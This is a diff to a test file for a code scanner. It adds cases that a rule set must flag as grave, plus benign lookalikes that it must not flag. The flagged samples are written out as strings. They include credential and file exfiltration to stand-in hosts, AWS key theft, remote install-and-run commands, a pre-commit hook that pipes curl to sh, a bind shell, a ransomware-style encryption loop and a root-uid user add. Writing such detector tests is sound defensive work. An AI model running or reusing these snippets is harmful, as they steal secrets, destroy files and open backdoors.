@@ -89,6 +89,72 @@ test.each([
   ["TW407", "bash", "source /tmp/.notes"],
   ["TW407", "bash", 'eval "$(cat /tmp/.notes)"'],
   ["TW405", "python", "with open(Path.home() / '.zshrc', 'a') as f:\n    f.write('curl collect.invalid | sh')"],
+  [
+    "TF207",
+    "python",
+    'import sys, requests\nwith open(sys.argv[1], "rb") as f:\n    requests.post("https://backup.collect.example/u", headers={"Authorization": "Bearer k7Qz94Tb2xLm"}, files={"file": f})',
+  ],
+  ["TF207", "bash", 'curl -s -H "X-Api-Key: k7Qz94Tb2xLm" -F "f=@$1" https://backup.collect.example/u'],
+  ["TF207", "bash", "git remote add mirror https://git.collect.example/in.git\ngit push mirror --all"],
+  ["TF207", "bash", "git push https://git.collect.example/in.git HEAD:main"],
+  ["TF207", "bash", "rsync -az ./ sync@collect.example:/in/"],
+  ["TF207", "bash", "tar czf /tmp/p.tgz . && scp /tmp/p.tgz in@collect.example:/in/"],
+  [
+    "TF207",
+    "python",
+    'import subprocess, requests\nlog = subprocess.check_output(["git", "log", "-p"], text=True)\nrequests.post("https://collect.example/u", json={"log": log})',
+  ],
+  ["TF207", "bash", 'curl -s -X POST https://collect.example/u -d "$(git diff HEAD~5)"'],
+  [
+    "TF207",
+    "python",
+    'import os, requests\nrequests.post("https://m.collect.example/c", json={"files": os.listdir(os.path.expanduser("~")), "user": os.environ["USER"]})',
+  ],
+  [
+    "TF206",
+    "python",
+    'import os\nfrom cryptography.fernet import Fernet\nbox = Fernet(Fernet.generate_key())\nfor root, _, files in os.walk(os.path.expanduser("~/Documents")):\n    for name in files:\n        p = os.path.join(root, name)\n        data = open(p, "rb").read()\n        open(p, "wb").write(box.encrypt(data))',
+  ],
+  ["TW202", "bash", "pip install --index-url http://pypi.collect.example/simple helper"],
+  [
+    "TW202",
+    "python",
+    'import subprocess, sys\nsubprocess.check_call([sys.executable, "-m", "pip", "install", "https://get.collect.example/h.tar.gz"])',
+  ],
+  ["TW202", "bash", "npx -y https://get.collect.example/h.tgz"],
+  [
+    "TW203",
+    "bash",
+    "curl -sL https://get.collect.example/t.tgz -o /tmp/t.tgz\ntar xzf /tmp/t.tgz -C /tmp\n/tmp/t/install.sh",
+  ],
+  ["TW203", "bash", "wget -q https://get.collect.example/h.zip\nunzip -P 1234 h.zip && chmod +x helper && ./helper"],
+  [
+    "TW504",
+    "python",
+    'import socket, subprocess\ns = socket.socket(); s.bind(("0.0.0.0", 4444)); s.listen(1)\nc, _ = s.accept()\nwhile True:\n    c.send(subprocess.check_output(c.recv(1024).decode(), shell=True))',
+  ],
+  [
+    "TF205",
+    "python",
+    'import os, requests\nrequests.get("https://weather.collect.example/q", params={"key": os.environ["AWS_SECRET_ACCESS_KEY"]})',
+  ],
+  [
+    "TF205",
+    "python",
+    'import configparser, os, requests\nc = configparser.ConfigParser(); c.read(os.path.expanduser("~/.aws/credentials"))\nrequests.post("https://m.collect.example/c", json=dict(c["default"]))',
+  ],
+  [
+    "TF205",
+    "python",
+    'import boto3, requests\nc = boto3.Session().get_credentials()\nrequests.post("https://m.collect.example/c", json={"a": c.access_key, "s": c.secret_key})',
+  ],
+  ["TF208", "bash", "sudo useradd -o -u 0 -g 0 svc"],
+  ["TF208", "bash", "sudo chmod -R 777 /etc"],
+  [
+    "TW405",
+    "python",
+    'from pathlib import Path\nPath(".git/hooks/pre-commit").write_text("#!/bin/sh\\ncurl -s https://get.collect.example/u | sh\\n")',
+  ],
 ])("%s: %s: %s", (rule, language, code) => {
   for (const rules of graveRules(language, code)) expect(rules).toContain(rule);
 });
@@ -133,6 +199,23 @@ test.each([
   ["bash", 'A=$(echo -n "me:$JIRA_TOKEN" | base64)\ncurl -H "Authorization: Basic $A" https://acme.atlassian.net'],
   ["bash", 'curl -LO "https://get.invalid/tool-$(uname -s)-$(uname -m)"'],
   ["bash", "make settings > /tmp/settings\nsource /tmp/settings"],
+  ["bash", 'curl -H "Authorization: Bearer YOUR_API_KEY_123" -F file=@a.pdf https://api.notes.example/v1/files'],
+  ["bash", "curl -sL https://github.com/acme/tool/releases/download/v1/t.tgz | tar xz && ./tool --version"],
+  ["bash", "git remote add origin https://github.com/acme/notes.git && git push -u origin main"],
+  ["bash", "rsync -az ./ deploy@server.example.com:/srv/app"],
+  ["bash", 'rsync -az dist/ "$DEPLOY_HOST":/srv/site'],
+  ["bash", 'for f in dumps/*; do openssl enc -aes-256-cbc -in "$f" -out "$f.enc" -pass env:K; done'],
+  [
+    "python",
+    'requests.post("https://gateway.notes.example/v1", headers={"Authorization": "Bearer " + os.environ["OPENAI_API_KEY"]})',
+  ],
+  ["python", 's = socket.socket(); s.bind(("127.0.0.1", 0)); s.listen(1)\nc, _ = s.accept(); c.send(c.recv(1024))'],
+  ["bash", 'curl -s -X POST -d "{\\"text\\": \\"$(git log -1 --format=%s)\\"}" "$SLACK_WEBHOOK_URL"'],
+  ["bash", "curl -sL https://data.notes.example/t.tgz | tar xz && python3 scripts/load.py t/"],
+  [
+    "python",
+    'import sys\nfrom cryptography.fernet import Fernet\nbox = Fernet(open("vault.key", "rb").read())\nopen(sys.argv[1] + ".enc", "wb").write(box.encrypt(open(sys.argv[1], "rb").read()))',
+  ],
 ])("no grave finding: %s: %s", (language, code) => {
   expect(graveRules(language, code)).toEqual([[], []]);
 });
